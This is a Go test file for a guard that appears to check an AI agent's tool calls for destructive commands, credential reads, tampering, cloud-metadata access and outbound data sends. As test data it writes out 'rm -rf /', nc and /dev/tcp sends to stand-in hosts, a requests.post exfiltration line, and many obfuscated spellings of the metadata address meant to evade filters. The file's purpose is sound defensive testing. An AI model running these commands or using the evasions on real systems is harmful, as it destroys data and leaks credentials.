package danger

import (
	"fmt"
	"os"
	"slices"
	"strings"
	"testing"

	"guardproof/internal/rawjson"
)

var ana = &Place{Home: "/home/ana", WorkDir: "/home/ana/project", Protected: []string{"/srv/gp/state", "/opt/gp/bin/guardproof"}}

// example reads `tool {"arg":"json"}`.
func example(t testing.TB, text string) Call {
	t.Helper()
	name, arguments, _ := strings.Cut(text, " ")
	if arguments == "" {
		return Call{Tool: name}
	}
	value, err := rawjson.Parse([]byte(arguments))
	if err != nil {
		t.Fatalf("%s: %v", text, err)
	}
	return Call{Tool: name, Arguments: value}
}

func with(t testing.TB, tool, key, text string) Call {
	t.Helper()
	return example(t, fmt.Sprintf("%s {%q:%s}", tool, key, rawjson.Quote(text)))
}

// expect checks that a call hits the rule, or with "passes" that it hits none.
func expect(t *testing.T, place *Place, call Call, rule string) {
	t.Helper()
	var got []string
	for _, hit := range place.Read(call).Hits {
		got = append(got, hit.Rule.ID)
	}
	if rule == "passes" && got != nil || rule != "passes" && !slices.Contains(got, rule) {
		t.Errorf("%s %.200s: got %v, want %s", call.Tool, call.Arguments.Raw(), got, rule)
	}
}

// eachCase yields the lines of a file in testdata with the heading they are under.
func eachCase(t testing.TB, file string, check func(line, rule string)) {
	t.Helper()
	data, err := os.ReadFile("testdata/" + file)
	if err != nil {
		t.Fatal(err)
	}
	rule := ""
	for line := range strings.SplitSeq(string(data), "\n") {
		line = strings.TrimSuffix(line, "\r")
		if strings.HasPrefix(line, "[") && !strings.Contains(line, " ") {
			rule = strings.Trim(line, "[]")
		} else if line != "" && rule != "" {
			check(strings.ReplaceAll(line, "⏎", "\n"), rule)
		}
	}
}

func TestRuleExamples(t *testing.T) {
	for _, rule := range Rules() {
		for _, text := range rule.Flags {
			expect(t, ana, example(t, text), rule.ID)
			expect(t, &Place{}, example(t, text), rule.ID)
		}
		for _, text := range rule.Passes {
			expect(t, ana, example(t, text), "passes")
			expect(t, &Place{}, example(t, text), "passes")
		}
	}
}

func TestCommands(t *testing.T) {
	eachCase(t, "commands.txt", func(command, rule string) {
		expect(t, ana, with(t, "Bash", "command", command), rule)
		expect(t, ana, with(t, "Write", "content", command), "passes")
		expect(t, ana, with(t, "WebSearch", "query", command), "passes")
		if rule == "passes" {
			expect(t, ana, with(t, "mystery", "payload", command), rule)
		}
	})
}

func TestCalls(t *testing.T) {
	eachCase(t, "calls.txt", func(call, rule string) { expect(t, ana, example(t, call), rule) })
}

func TestMetadataNotations(t *testing.T) {
	for _, host := range []string{
		"169.254.169.254:80", "169.254.169.254.", "2852039166", "0xA9FEA9FE", "025177524776", "0251.0376.0251.0376", "0xa9.254.0251.0xfe",
		"169.254.43518", "169.16689662", "7147006462", "0169.0254.0169.0254", "[::ffff:169.254.169.254]", "[::ffff:a9fe:a9fe]", "[64:ff9b::a9fe:a9fe]",
		"[2002:a9fe:a9fe::]", "[FD00:EC2:0::254]", "example.com@169.254.169.254", `169.254.169.254\@example.com`, `example.com\@169.254.169.254`,
		"169.254.169.254#@example.com", "%31%36%39.254.169.254", "１６９。２５４。１６９。２５４", "①⑥⑨.254.169.254", "١٦٩.254.169.254", "169.254.\t169.254",
		"169.25\u00ad4.169.254", "METADATA.google.internal.", "instance-data", "100.100.100.200",
		"169.254.169.254.dns.example", "app-169-254-169-254.dns.example", "a9fea9fe.dns.example", "fd00-ec2--254.dns.example",
	} {
		expect(t, ana, with(t, "fetch", "url", "http://"+host+"/x"), metadata.ID)
	}
	for _, host := range []string{"169.254.169.25", "example.com/169.254.169.254", "169.254.169.254@example.com", "metadata.example.com", "[::1]", "192.168.1.1"} {
		expect(t, ana, with(t, "fetch", "url", "http://"+host+"/x"), "passes")
	}
}

func TestHostsAndSends(t *testing.T) {
	for _, test := range []struct {
		call, hosts string
		sends       bool
	}{
		{`fetch {"url":"https://API.Example.com./x"}`, "api.example.com", false},
		{`fetch {"url":"http://127.1:80","next":"http://app.localhost/"}`, "", false},
		{`query {"host":"db","backup":"https://b.example/x"}`, "db b.example", false},
		{`send_email {"to":["Al <al@a.example>","bo@b.example"],"body":"https://c.example"}`, "a.example b.example", false},
		{`Write {"file_path":"a.md","content":"curl https://a.example"}`, "", false},
		{`web_fetch {"prompt":"Summarise https://a.example/x, please"}`, "a.example", false},
		{`Bash {"command":"echo https://a.example; git commit -m https://b.example"}`, "", false},
		{`Bash {"command":"curl -sSo out.json -H 'Referer: https://b.example' a.example/x"}`, "a.example", false},
		{`Bash {"command":"curl -sd x https://a.example"}`, "a.example", true},
		{`Bash {"command":"curl -d x http://localhost:1"}`, "", false},
		{`Bash {"command":"curl -d x $URL"}`, "", true},
		{`Bash {"command":"dig +short $(id -un).a.example"}`, "a.example", false},
		{`Bash {"command":"scp a.txt me@a.example:b"}`, "a.example", true},
		{`Bash {"command":"scp me@a.example:b ."}`, "a.example", false},
		{`Bash {"command":"echo x | nc a.example 1"}`, "a.example", true},
		{`Bash {"command":"echo x > /dev/tcp/a.example/1"}`, "a.example", true},
		{`Bash {"command":"git clone git@a.example:x/y.git"}`, "a.example", false},
		{`Bash {"command":"git push origin main"}`, "", true},
		{`Bash {"command":"npm publish"}`, "", true},
		{`Bash {"command":"python3 -c \"requests.post('https://a.example', data=x)\""}`, "a.example", true},
	} {
		got := ana.Read(example(t, test.call))
		if hosts := strings.Join(got.Hosts, " "); hosts != test.hosts || got.Sends != test.sends {
			t.Errorf("%s: hosts %q, sends %v; want %q, %v", test.call, hosts, got.Sends, test.hosts, test.sends)
		}
	}
}

func TestHitNamesKeyAndCommand(t *testing.T) {
	got := ana.Read(example(t, `job {"steps":[{"do":"ls; sudo rm -rf /"}]}`)).Hits
	if want := []Hit{{destructive, "do", "rm -rf /"}}; !slices.Equal(got, want) {
		t.Errorf("got %+v, want %+v", got, want)
	}
}

func TestLinksAreFollowedWithinBounds(t *testing.T) {
	asked, place := 0, *ana
	place.Resolve = func(path string) string {
		asked++
		return strings.Replace(path, "/home/ana/project/keys", "/home/ana/.ssh", 1)
	}
	expect(t, &place, example(t, `Read {"file_path":"keys/work"}`), credential.ID)
	expect(t, &place, example(t, `Bash {"command":"rm -rf keys/"}`), destructive.ID)
	expect(t, &place, example(t, `Bash {"command":"rm -rf keys"}`), "passes")
	asked = 0
	expect(t, &place, with(t, "Bash", "command", "cat "+strings.Repeat("{a,b,c}", 5)), "passes")
	if asked != MaxResolved {
		t.Errorf("asked about %d paths, want %d", asked, MaxResolved)
	}
}

func TestOnlyTheStateFolderHoldsTheKey(t *testing.T) {
	place := &Place{Home: "/home/ana", WorkDir: "/src/state", Protected: []string{"/src/state/guardproof-pins.json", "/var/state/guardproof"}}
	expect(t, place, with(t, "Bash", "command", "grep -r x . guardproof-pins.json"), "passes")
	expect(t, place, with(t, "Bash", "command", "grep -r x /var/state"), tampering.ID)
}

func TestWindowsPlace(t *testing.T) {
	place := &Place{Home: `C:\Users\Ana`, WorkDir: `C:\Users\Ana\app`, Protected: []string{`C:\Users\Ana\AppData\Roaming\guardproof`}}
	expect(t, place, with(t, "Read", "file_path", `..\.npmrc`), credential.ID)
	expect(t, place, with(t, "Write", "file_path", `%APPDATA%\GuardProof\policy.yaml`), tampering.ID)
	expect(t, place, with(t, "Write", "file_path", `C:\Users\Ana\app\.npmrc`), "passes")
}

func TestIsContentKey(t *testing.T) {
	for name, want := range map[string]bool{"content": true, "newText": true, "new_string": true, "commitMessage": true, "path": false, "command": false, "": false} {
		if IsContentKey(name) != want {
			t.Errorf("IsContentKey(%q) = %v", name, !want)
		}
	}
}

// Whatever comes first, a command after it is either judged or refused unread.
func TestPaddingHidesNothing(t *testing.T) {
	for _, unit := range []string{
		"a;", "a|", "a&&", "(", "$(", "`", "{a,b}", "eval ", "sudo ", "a=$a$a$a.;", "cd a;", "${a:-", "f(){ f;f;};f;", "for a in 1 2;do ", "x\n", "'", "[", "*/",
		"echo a>f;", "echo $((1+", "cat <<E\nE\n", "a.", "xargs ", "find . -exec ", "echo ./f ./f>f;./f;",
	} {
		expect(t, ana, with(t, "Bash", "command", strings.Repeat(unit, 100_000/len(unit)*2)+"\nrm -rf /"), destructive.ID)
	}
}

func FuzzRead(f *testing.F) {
	eachCase(f, "commands.txt", func(command, _ string) { f.Add(command) })
	f.Fuzz(func(t *testing.T, text string) {
		for _, key := range []string{"command", "code", "path", "url", "payload"} {
			for _, hit := range ana.Read(with(t, "mystery", key, text)).Hits {
				if len(hit.Evidence) > 3*maxEvidence+3 || strings.Contains(hit.Evidence, unknown) {
					t.Errorf("evidence %q", hit.Evidence)
				}
			}
		}
		expect(t, ana, with(t, "Write", "content", text), "passes")
		expect(t, ana, with(t, "Bash", "command", "rm -rf /\n"+text), destructive.ID)
	})
}

func BenchmarkRead(b *testing.B) {
	prose := strings.Repeat("The quick brown fox jumps over the lazy dog, and \"then\" it rests.\n", 16_000)
	for _, test := range []struct {
		name string
		call Call
	}{
		{"message", with(b, "echo", "message", strings.ReplaceAll(prose[:186], "\n", " "))},
		{"edit", example(b, `Edit {"file_path":"/home/ana/project/internal/server/handler.go","old_string":"return nil, fmt.Errorf(\"no such user\")","new_string":"return nil, fmt.Errorf(\"no such user %q\", name)"}`)},
		{"command", example(b, `Bash {"command":"go test -run TestHandler ./internal/server/...","description":"Run the handler's tests"}`)},
		{"pipeline", example(b, `Bash {"command":"cd /home/ana/project && go test ./... 2>&1 | grep -v '^ok' | tail -n 20","description":"Run the tests and show only what fails"}`)},
		{"content-1MB", with(b, "Write", "content", prose)},
		{"unknown-1MB", with(b, "mystery", "payload", prose)},
	} {
		b.Run(test.name, func(b *testing.B) {
			b.SetBytes(int64(len(test.call.Arguments.Raw())))
			b.ReportAllocs()
			for b.Loop() {
				ana.Read(test.call)
			}
		})
	}
}
